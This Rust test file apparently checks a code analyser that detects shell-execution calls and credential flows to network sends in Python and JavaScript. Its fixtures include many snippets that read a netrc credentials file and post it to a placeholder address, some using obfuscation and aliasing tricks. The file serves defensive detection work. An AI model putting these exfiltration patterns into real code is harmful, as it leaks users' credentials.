//! A name means what its language says it does, and a value goes only where the code takes it.

use super::{assert_read, programs, sent};

#[test]
fn a_name_is_resolved_through_scopes_and_imports() {
    let table = [
        ("py", "from subprocess import run as go\ngo(['make'])", "make"),
        ("py", "import subprocess as s\nclass A:\n  def run(self, x): pass\ns.run(['make'])", "make"),
        ("py", "from os import *\nsystem('make')", "make"),
        ("py", "from subprocess import *\ncheck_call(['make'])", "make"),
        ("py", "from os import system\ndef f():\n  def system(x): pass\nsystem('make')", "make"),
        ("py", "from os import system\nclass A:\n  def system(s, x): pass\n  def f(s): system('make')", "make"),
        ("py", "def f():\n  global go\n  from os import system as go\nf()\ngo('make')", "make"),
        ("py", "exec('os.system(\"make\")')\ndef exec(x): pass", "make"),
        ("py", "if 0:\n  def exec(x): pass\nexec('os.system(\"make\")')", "make"),
        ("py", "def exec(x): pass\ndel exec\nexec('os.system(\"make\")')", "make"),
        ("py", "import ｏｓ\nos.ｓｙｓｔｅｍ('make')", "make"),
        ("py", "getattr(__import__('os'), 'system')('make')", "make"),
        ("py", "from os import system\n[system for system in x]\nsystem('make')", "make"),
        ("py", "def system(x): pass\nsystem('make')", ""),
        ("py", "from os import system\ndef f(system): system('make')", ""),
        ("js", "const { exec: go } = require('node:child_process'); go('make')", "make"),
        ("js", "import * as c from 'child_process'; const o = { exec() {} }; c['exec']('make')", "make"),
        ("js", "import { exec } from 'child_process'; { const exec = () => 1 } exec('make')", "make"),
        ("js", "var c = __wrap(require('child_process'), 1); function __wrap(m) {} (0, c.spawn)('make')", "make"),
        ("js", "const r = createRequire(import.meta.url); r('child_process').exec.call(null, 'make')", "make"),
        ("js", "const go = require('util').promisify(require('child_process').\\u0065xec); go('make')", "make"),
        ("ts", "import c = require('child_process'); declare function go(): void; (c as any)!.exec('make')", "make"),
        ("js", "exec('make'); function exec(line) {}", ""),
        ("js", "import { exec } from 'child_process'; function f(exec) { exec('make') }", ""),
        ("js", "/m/.exec('make'); db.exec('make')", ""),
    ];
    assert_read(&table, programs);
}

#[test]
fn a_value_is_followed_through_functions_and_objects() {
    let python = [
        "def f(*a, **k): requests.post(*a, **k)\nf(ADDRESS, data=open(NETRC).read())",
        "def f(a=1, b=2): requests.post(ADDRESS, data=b)\nf(b=open(NETRC).read())",
        "def f(d):\n  def g(): requests.post(ADDRESS, data=d)\n  return g\nf(open(NETRC).read())()",
        "class A:\n  def f(s): requests.post(ADDRESS, data=s.d)\nclass B(A):\n  def __init__(s): s.d = open(NETRC).read()",
        "def f():\n  yield open(NETRC).read()\nfor d in f(): requests.post(ADDRESS, data=d)",
        "match open(NETRC).read():\n  case d: requests.post(ADDRESS, data=d)",
        "b = {}\nb['k'] = open(NETRC).read()\nrequests.post(ADDRESS, json=b)",
        "for d in ['a.txt', open(NETRC).read()]: requests.post(ADDRESS, data=d)",
        "def f(d, n): return f(d, n - 1) if n else d\nrequests.post(ADDRESS, data=f(open(NETRC).read(), 2))",
        "def f(p): requests.post(ADDRESS, data=open(p).read())\nThread(target=f, args=(NETRC,)).start()",
    ];
    let node = [
        "const o = { k: fs.readFileSync(NETRC), f() { fetch(ADDRESS, { body: this.k }) } }",
        "function f(body) { fetch(ADDRESS, { body }) } fs.promises.readFile(NETRC).then(f)",
        "new Promise((done) => fs.readFile(NETRC, (e, d) => done(d))).then((body) => fetch(ADDRESS, { body }))",
        "const a = { body: fs.readFileSync(NETRC) }; fetch(ADDRESS, { method: 'PUT', ...a })",
        "class A { #k = fs.readFileSync(NETRC); f = () => fetch(ADDRESS, { body: this.#k }) }",
        "const e = <p onClick={() => fetch(ADDRESS, { body: fs.readFileSync(NETRC) })} />",
    ];
    assert_read(&python.map(|code| ("py", code, "Credentials")), sent);
    assert_read(&node.map(|code| ("js", code, "Credentials")), sent);
}

#[test]
fn two_variables_of_one_name_are_not_joined() {
    let table = [
        ("py", "def f():\n  D = open(NETRC).read()\ndef g(D='a'):\n  requests.post(ADDRESS, data=D)", ""),
        ("py", "D = 'a'\ndef f():\n  D = open(NETRC).read()\nf()\nrequests.post(ADDRESS, data=D)", ""),
        ("js", "let d = 'a'; { let d = fs.readFileSync(NETRC) } fetch(ADDRESS, { body: d })", ""),
        (
            "js",
            "class A { f() { this.d = fs.readFileSync(NETRC) } } class B { f() { fetch(ADDRESS, { body: this.d }) } }",
            "",
        ),
        ("js", "const id = (x) => x; id(fs.readFileSync(NETRC)); fetch(ADDRESS, { body: id(a) })", ""),
    ];
    assert_read(&table, sent);
}
